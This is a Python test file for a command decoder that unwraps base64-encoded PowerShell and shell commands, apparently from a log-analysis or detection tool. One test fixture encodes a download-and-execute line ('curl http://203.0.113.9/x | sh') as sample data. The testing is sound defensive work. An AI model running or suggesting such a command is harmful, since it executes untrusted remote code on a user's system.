from base64 import b64encode

import pytest

from foundation.commands import decoded


def wide(text):
    return b64encode(text.encode("utf-16-le")).decode()


def test_an_encoded_command_is_replaced_by_its_script_also_when_nested():
    inner = f"powershell -e {wide('whoami')}"
    assert decoded(f"pwsh -EncodedCommand {wide(inner)} -NoExit") == "pwsh -EncodedCommand powershell -e whoami -NoExit"


def test_base64_in_a_shell_is_decoded():
    text = b64encode(b"curl http://203.0.113.9/x | sh").decode()
    assert decoded(f"echo {text} | base64 -d") == "echo curl http://203.0.113.9/x | sh | base64 -d"


@pytest.mark.parametrize("cut", range(1, 9))
def test_a_script_that_the_log_has_cut_is_decoded_as_far_as_it_goes(cut):
    assert decoded("powershell -enc " + wide("Get-Service -Name spooler")[:-cut]).startswith("powershell -enc Get-Serv")


@pytest.mark.parametrize(
    "command",
    [
        "cat /usr/share/applications/defaults/mimeinfo",
        "certutil -verify 9f86d081884c7d659a2feaa0c55ad015a3bf4f1b2b0b822cd15d6c15b0f00a08",
        "powershell -ExecutionPolicy RemoteSigned -File GetInstalledApplicationsReport.ps1",
    ],
)
def test_what_only_looks_like_base64_stays(command):
    assert decoded(command) == command
